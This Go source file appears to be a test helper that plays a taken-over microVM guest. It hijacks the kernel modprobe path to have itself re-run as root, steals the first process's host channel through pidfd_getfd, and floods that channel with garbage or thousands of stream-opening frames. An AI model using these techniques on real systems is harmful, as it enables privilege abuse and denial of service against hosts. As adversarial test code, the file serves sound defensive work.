//go:build linux

// Hostile plays a guest that has been taken over. Run as root in a microVM, it has the kernel start
// it again beside the machine's first process, borrows that one's channel, and abuses it.
package main

import (
	"encoding/binary"
	"log"
	"os"
	"strconv"
	"strings"

	"golang.org/x/sys/unix"
)

func check(err error) {
	if err != nil {
		log.Fatal(err)
	}
}

func main() {
	if len(os.Args) == 2 {
		self, err := os.Executable()
		check(err)
		check(os.WriteFile("/proc/sys/kernel/modprobe", []byte(self), 0))
		_ = unix.Mount("none", "/mnt", os.Args[1], 0, "") // the kernel asks modprobe for "fs-" and that name
		return
	}
	var sent []byte
	switch os.Args[len(os.Args)-1] {
	case "fs-garbage":
		sent = []byte(strings.Repeat("garbage!", 512))
	case "fs-flood":
		for stream := range uint32(5000) {
			// This is the multiplexer's frame that opens a stream: version 0, a window update, and SYN.
			sent = append(binary.BigEndian.AppendUint32(append(sent, 0, 1, 0, 1), 1_000_000+2*stream), 0, 0, 0, 0)
		}
	}
	channel := borrowChannel()
	check(unix.SetNonblock(channel, false))
	_, err := os.NewFile(uintptr(channel), "channel").Write(sent)
	check(err)
}

func borrowChannel() int {
	first, err := unix.PidfdOpen(1, 0)
	check(err)
	for fd := range 64 {
		if name, _ := os.Readlink("/proc/1/fd/" + strconv.Itoa(fd)); strings.HasSuffix(name, "p2") {
			borrowed, err := unix.PidfdGetfd(first, fd, 0)
			check(err)
			return borrowed
		}
	}
	log.Fatal("the first process has no channel")
	return 0
}
